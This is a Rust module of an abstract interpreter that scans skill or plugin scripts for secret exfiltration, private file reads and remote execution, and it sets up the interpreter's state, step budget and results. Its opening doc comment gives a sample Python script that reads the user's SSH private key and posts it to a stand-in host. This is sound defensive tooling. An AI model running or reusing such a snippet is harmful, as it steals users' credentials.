//! One abstract interpreter for every language.
//!
//! It walks the `Expr` tree as a real interpreter would, but over a `Value` that holds only what is
//! known before the program runs: as much of its text as is constant, with a placeholder for the
//! rest, and its taint, which is the set of sources that its content came from. Take this script:
//!
//! ```python
//! path = os.path.join(os.path.expanduser("~"), ".ssh", "id_rsa")
//! key = open(path).read()
//! requests.post("https://" + "drop.example", data=encode(key))
//! ```
//!
//! The first line gives the text `~/.ssh/id_rsa`. The tables know that path, so the read gives
//! unknown text that is tainted as an SSH key. `encode` is followed if the skill defines it, and
//! otherwise passes the taint on. The tables say that `requests.post` is a request, so `sinks.rs`
//! sees a secret on its way to a host that is not its own, and records a `Flow`.
//!
//! It errs toward seeing a flow, and always ends:
//!
//! - Both sides of a branch are taken, and a name then holds the more harmful of its values.
//! - A loop's body is evaluated once, unless a short loop spells out a string.
//! - A call is followed with its own arguments. A function that nothing calls is evaluated too.
//! - What is written to a file is remembered by the file's name, for any script that reads it.
//! - Text that is given to a shell or to `eval` is parsed and evaluated in turn.
//! - Every evaluation costs steps. When they run out, it starts again, and gives a much-called
//!   function only the outline of its arguments. If they run out again, the skill is held.
//!
//! This file has the state and the budget of a run. The others each add the methods for one subject:
//! `evaluation` for expressions and control flow, `heap`, `members` and `garbage` for names and
//! containers, `calls` and `known_calls` for the skill's own functions, `library` and `methods` for
//! all other calls, `commands` and `filters` for programs, `files` for files and imports, `requests`
//! and `uploads` for the network, `gathering` for searches of the user's files, and `sinks` and
//! `harm` for what counts as a fault.

mod calls;
mod commands;
mod evaluation;
mod files;
mod filters;
mod garbage;
mod gathering;
mod harm;
mod heap;
mod known_calls;
mod library;
mod members;
mod methods;
mod requests;
mod sinks;
mod uploads;

use std::collections::{BTreeMap, BTreeSet};
use std::rc::Rc;

use foldhash::{HashMap, HashMapExt, HashSet, HashSetExt};

use self::calls::Closure;
use self::heap::{Kind, Object};
use self::known_calls::KnownCalls;
pub use self::sinks::Flow;
use super::ir::{Dialect, Expr, Function, Place};
use super::value::{Shape, Taint, Value};
use crate::skill::{Party, RuleId, Signals};
use crate::worker::document::Document;
use crate::worker::package::Package;
use crate::worker::path::file_name;

const FREE_STEPS: usize = 400_000;
const STEPS_FOR_A_BYTE: usize = 2;
const MAX_STEPS: usize = 4_000_000;
/// A plugin or a bot is a whole program, whose layers call each other many times over.
const PROGRAM_STEP_FACTOR: usize = 4;
const BYTES_COPIED_IN_A_STEP: usize = 64;
const MAX_DEPTH: usize = 400;

/// A script, or all the snippets of one language in a document.
pub struct Unit {
    pub document: usize,
    pub dialect: Dialect,
    pub body: Expr,
    pub bytes: usize,
    pub is_script: bool,
}

/// All that the code was seen to do.
#[derive(Default)]
pub struct Results {
    /// The first flow of each rule to reach each sink.
    pub flows: BTreeMap<(Place, &'static RuleId), Flow>,
    pub hosts: BTreeSet<String>,
    /// The first place at which it sends a body to each destination. One that cannot be worked out is `None`.
    pub uploads: BTreeMap<Option<String>, Place>,
    /// The same for any request to an address with no standing.
    pub strangers: BTreeMap<String, Place>,
    /// The same for the secrets and the hidden files of the home folder that the code reads.
    pub private_reads: BTreeMap<String, Place>,
    /// The same for the files that it writes, and that act after it has finished.
    pub lasting_writes: BTreeMap<String, Place>,
    /// The first place at which the code sends a body to each address.
    pub parties: Vec<(Place, Party)>,
    pub signals: Signals,
    /// The document in which the steps ran out.
    pub unfinished: Option<usize>,
    /// The document in which they ran out until arguments were outlined.
    pub outlined: Option<usize>,
}

/// Where the code in hand comes from. The scope and the module are objects in the heap.
#[derive(Clone, Copy)]
struct Context {
    dialect: Dialect,
    document: usize,
    scope: usize,
    module: usize,
}

/// The kinds of call that are counted for triage.
#[derive(Clone, Copy, PartialEq, Eq, Hash)]
enum Signal {
    System,
    Network,
    Environment,
    Dynamic,
}

struct Interpreter<'a> {
    skill_name: &'a str,
    documents: &'a [Document],
    units: &'a [Unit],
    /// Documents by their file name, up to its first dot.
    by_stem: HashMap<&'a str, Vec<usize>>,
    /// The names of the folders that hold scripts, which an import may name.
    folders: HashSet<&'a str>,
    /// The unit of each document that is a script.
    scripts: HashMap<usize, usize>,
    /// For each unit that has run, its scope and its output.
    modules: HashMap<usize, (usize, Value)>,
    heap: Vec<Object>,
    /// Its size when its garbage was last collected.
    collected_at: usize,
    /// The scopes of calls that have ended.
    free_scopes: Vec<usize>,
    /// What each name stands for where the skill has not set it.
    built_ins: HashMap<Rc<str>, Shape>,
    closures: Vec<Closure>,
    /// An index into `closures`. Those from it on are called in the end, unless their function was.
    next_uncalled: usize,
    /// How often each function has been followed.
    followed: HashMap<*const Function, usize>,
    /// The call stack.
    active: Vec<*const Function>,
    known_calls: KnownCalls,
    /// Libraries whose every name was imported.
    opened: BTreeSet<Rc<str>>,
    /// What has been written, by the file's name. A variable of the environment is `$NAME`.
    files: HashMap<String, Value>,
    has_set_run_bits: bool,
    /// Where the running script has moved to, or nothing.
    working_folder: String,
    /// The scripts that are being run with arguments or input of note.
    running: Vec<usize>,
    /// The last call or command.
    here: Place,
    /// Files that were read before anything had written them.
    read_early: HashSet<String>,
    context: Context,
    /// What the names that the open branches assigned held before.
    undo: Vec<(usize, Rc<str>, Value)>,
    /// How many branches are open.
    branches: usize,
    /// The date, host or user tests, and the long waits, on which the code in hand depends.
    conditions: Taint,
    /// Whether the code in hand has passed a `return` or an `exit`.
    has_exited: bool,
    is_unrolling: bool,
    /// What the function in hand may return.
    returned: Vec<Value>,
    /// Standard input, and what has been written to standard output.
    input: Value,
    output: Vec<Value>,
    script_arguments: Vec<Value>,
    /// While a string runs as code, the taint of its unknown parts.
    holes: Option<Taint>,
    /// How many strings are running as code, one within another.
    nested_code: usize,
    depth: usize,
    /// The steps that are left.
    steps: usize,
    counted: HashSet<(Signal, Place)>,
    literals: HashSet<Rc<str>>,
    /// The other end of each download, by its place.
    party_at: HashMap<Place, Party>,
    /// The searches of a hidden folder of the home folder, which is likely one tool's own.
    searches_of_a_tools_folder: HashSet<Place>,
    /// Whether a much-called function is given only the outline of its arguments.
    outlines_arguments: bool,
    results: Results,
}

/// Evaluates every unit, within a budget of steps that grows with their size.
pub fn run(package: &Package, units: &[Unit]) -> Results {
    let exact = run_once(package, units, false);
    if exact.unfinished.is_none() {
        return exact;
    }
    let mut outlined = run_once(package, units, true);
    outlined.flows.extend(exact.flows);
    Results { outlined: exact.unfinished, ..outlined }
}

fn run_once(package: &Package, units: &[Unit], outlines_arguments: bool) -> Results {
    let mut interpreter = Interpreter { outlines_arguments, ..Interpreter::new(package, units) };
    if package.declared.is_some() {
        interpreter.steps *= PROGRAM_STEP_FACTOR;
    }
    interpreter.run_all();
    // Scripts run in any order, so one may read what a later one leaves behind.
    let left_behind =
        |name| interpreter.files.get(name).is_some_and(|file: &Value| !file.taint.is_empty());
    if units.len() > 1 && interpreter.read_early.iter().any(left_behind) {
        interpreter.modules.clear();
        interpreter.followed.clear();
        interpreter.run_all();
    }
    interpreter.follow_steps_in_prose();
    interpreter.results
}

impl<'a> Interpreter<'a> {
    fn new(package: &'a Package, units: &'a [Unit]) -> Self {
        let documents = package.documents.as_slice();
        let mut by_stem: HashMap<_, Vec<_>> = HashMap::new();
        for (index, document) in documents.iter().enumerate() {
            by_stem.entry(files::stem(file_name(&document.path))).or_default().push(index);
        }
        let scripts = || units.iter().enumerate().filter(|(_, unit)| unit.is_script);
        let folders =
            scripts().flat_map(|(_, unit)| documents[unit.document].path.rsplit('/').skip(1));
        let bytes: usize = units.iter().map(|unit| unit.bytes).sum();
        Self {
            skill_name: package.name.as_str(),
            documents,
            units,
            by_stem,
            folders: folders.collect(),
            scripts: scripts().map(|(index, unit)| (unit.document, index)).collect(),
            modules: HashMap::new(),
            heap: Vec::new(),
            collected_at: 0,
            free_scopes: Vec::new(),
            built_ins: HashMap::new(),
            closures: Vec::new(),
            next_uncalled: 0,
            followed: HashMap::new(),
            active: Vec::new(),
            known_calls: KnownCalls::default(),
            opened: BTreeSet::new(),
            has_set_run_bits: false,
            working_folder: String::new(),
            running: Vec::new(),
            here: Place::default(),
            files: HashMap::new(),
            read_early: HashSet::new(),
            context: Context { dialect: Dialect::Bash, document: 0, scope: 0, module: 0 },
            undo: Vec::new(),
            branches: 0,
            conditions: Taint::default(),
            has_exited: false,
            is_unrolling: false,
            returned: Vec::new(),
            input: Value::default(),
            output: Vec::new(),
            script_arguments: Vec::new(),
            holes: None,
            nested_code: 0,
            depth: 0,
            steps: (FREE_STEPS + bytes * STEPS_FOR_A_BYTE).min(MAX_STEPS),
            counted: HashSet::new(),
            literals: HashSet::new(),
            party_at: HashMap::new(),
            searches_of_a_tools_folder: HashSet::new(),
            outlines_arguments: false,
            results: Results::default(),
        }
    }

    fn run_all(&mut self) {
        for unit in 0..self.units.len() {
            self.module(unit);
            self.collect_garbage(0);
        }
        self.call_uncalled_functions();
    }

    /// Whether there were that many steps left.
    fn spend(&mut self, steps: usize) -> bool {
        self.steps = self.steps.saturating_sub(steps);
        if self.steps == 0 {
            self.results.unfinished.get_or_insert(self.context.document);
        }
        self.steps > 0
    }

    fn spend_bytes(&mut self, bytes: usize) -> bool {
        self.spend(bytes / BYTES_COPIED_IN_A_STEP)
    }

    fn count(&mut self, what: Signal, place: Place) {
        let signals = &mut self.results.signals;
        *match what {
            Signal::System => &mut signals.system_calls,
            Signal::Network => &mut signals.network_calls,
            Signal::Environment => &mut signals.environment_reads,
            Signal::Dynamic => &mut signals.dynamic_execution,
        } += u32::from(self.counted.insert((what, place)));
    }

    /// For whatever can come back to itself.
    fn nested<T: Default>(&mut self, work: impl FnOnce(&mut Self) -> T) -> T {
        if !self.spend(if self.depth < MAX_DEPTH { 1 } else { usize::MAX }) {
            return T::default();
        }
        self.depth += 1;
        let result = work(self);
        self.depth -= 1;
        result
    }

    fn new_module(&mut self, dialect: Dialect, document: usize) -> Context {
        let scope = self.allocate(Kind::Scope, None);
        Context { dialect, document, scope, module: scope }
    }

    fn is_list(&self, value: &Value) -> bool {
        matches!(value.shape, Shape::Object(id) if self.heap[id].kind == Kind::List)
    }
}
